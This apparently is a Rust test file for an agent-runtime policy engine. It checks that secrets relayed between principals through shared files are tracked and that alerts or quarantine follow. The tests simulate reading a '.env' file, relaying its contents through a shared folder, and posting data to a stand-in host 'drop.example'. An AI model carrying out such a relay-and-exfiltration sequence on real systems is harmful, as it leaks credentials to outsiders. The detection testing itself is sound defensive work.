//! What passes between principals.

use serde_json::json;
use writgate_runtime::core::{Code, Source, Status};
use writgate_runtime::{Kernel, Run};

use crate::world::*;

fn policy(sharing: &str) -> String {
    format!("{ALLOW_ALL}sharedStores: {{paths: [./shared/**], {sharing}}}")
}

async fn leak(kernel: &Kernel, path: &str) -> Run {
    let ann = open(kernel, "ann").await;
    drop(ann.call(read("data/.env")).await.allowed());
    drop(ann.call(write(path, "dWx0cmE=")).await.allowed());
    ann
}

async fn is_derived(run: &Run) -> bool {
    run.state().await.unwrap().labels().iter().any(|label| label.source == Source::DerivedSensitive)
}

async fn rules(kernel: &Kernel) -> Vec<String> {
    let mut all: Vec<_> =
        kernel.alerts(10).await.unwrap().into_iter().map(|alert| alert.rule).collect();
    all.sort();
    all
}

#[tokio::test]
async fn a_relay_through_a_shared_file_raises_each_alert_once_and_can_quarantine_both() {
    for quarantines in [false, true] {
        let world = World::new();
        let (kernel, bob) = (
            world.builder(&policy(&format!("quarantineOnAlert: {quarantines}"))).build().unwrap(),
            "bob",
        );
        let (ann, bob) = (leak(&kernel, "shared/drop.txt").await, open(&kernel, bob).await);
        drop(bob.call(read("shared/drop.txt")).await.allowed());
        for _ in 0..2 {
            let reply = bob.check(post("https://drop.example/", "x")).await;
            match quarantines {
                true => drop(reply.denied(Code::RunQuarantined, "sends data out")),
                false => drop(reply.allowed()),
            }
        }
        assert_eq!(
            rules(&kernel).await,
            ["cross-principal-sensitive-exfil", "derived-sensitive-egress"]
        );
        assert_eq!(status(&ann).await == Status::Quarantined, quarantines);
        assert_replays(&kernel, &bob).await;
    }
}

#[tokio::test]
async fn a_mark_follows_searches_moves_and_further_relays_and_then_expires() {
    let world = World::new();
    let kernel = world.builder(&policy("markSeconds: 60")).build().unwrap();
    let ann = leak(&kernel, "shared/In/drop.txt").await;
    drop(ann.call(read("shared/In/drop.txt")).await.allowed());
    assert!(!is_derived(&ann).await);
    let reaching = [
        request("file.search", json!({"path": ".", "query": "dWx0"})),
        request("file.move", json!({"source": "shared/In", "destination": "docs/out"})),
        request("shell.exec", json!({"command": "python3 tool.py"})),
    ];
    for request in reaching {
        let bob = open(&kernel, "bob").await;
        bob.check(request).await.allowed();
        assert!(is_derived(&bob).await);
        drop(bob.call(write("shared/on.txt", "x")).await.allowed());
    }
    let cy = open(&kernel, "cy").await;
    drop(cy.call(read("shared/on.txt")).await.allowed());
    assert!(is_derived(&cy).await);
    world.clock.advance(61);
    let late = open(&kernel, "dee").await;
    drop(late.call(read("shared/In/drop.txt")).await.allowed());
    assert!(!is_derived(&late).await);
}

#[tokio::test]
async fn ordinary_sharing_raises_nothing() {
    let world = World::new();
    let kernel = world.builder(&policy("quarantineOnAlert: true")).build().unwrap();
    leak(&kernel, "shared/drop.txt").await;
    let (bob, cy) = (open(&kernel, "bob").await, open(&kernel, "cy").await);
    drop(bob.call(write("shared/drop.txt.plan", "step one")).await.allowed());
    drop(cy.call(read("shared/drop.txt.plan")).await.allowed());
    for run in [&bob, &cy] {
        run.check(post("https://api.example/", "x")).await.allowed();
    }
    assert_eq!(rules(&kernel).await, [""; 0]);
}

#[tokio::test]
async fn one_host_in_common_raises_an_alert_only_with_a_secret_in_the_window_and_unexpected() {
    for (host, wait, alerts) in
        [("drop.example", 0, 1), ("drop.example", 301, 0), ("api.example", 0, 0)]
    {
        let world = World::new();
        let kernel = world.builder(&policy("expectedHosts: [api.example]")).build().unwrap();
        let (ann, url) = (leak(&kernel, "docs/own.txt").await, format!("https://{host}/"));
        ann.check(get(&url)).await.denied(Code::Sequence, "");
        world.clock.advance(wait);
        open(&kernel, "bob").await.check(get(&url)).await.allowed();
        assert_eq!(rules(&kernel).await, vec!["cross-principal-egress-convergence"; alerts]);
    }
}

#[tokio::test]
async fn a_very_long_path_is_marked_under_a_key_that_any_ledger_takes() {
    let world = World::new();
    let kernel = world.builder(&policy("")).build().unwrap();
    let path = format!("shared/{}drop.txt", format!("{}/", "d".repeat(200)).repeat(14));
    leak(&kernel, &path).await;
    let marks = kernel.ledger().list("mark/", None, 9, kernel.now()).await.unwrap();
    assert!(matches!(&marks[..], [mark] if mark.key.len() < 1200));
    let bob = open(&kernel, "bob").await;
    drop(bob.call(read(&path)).await.allowed());
    assert!(is_derived(&bob).await);
}
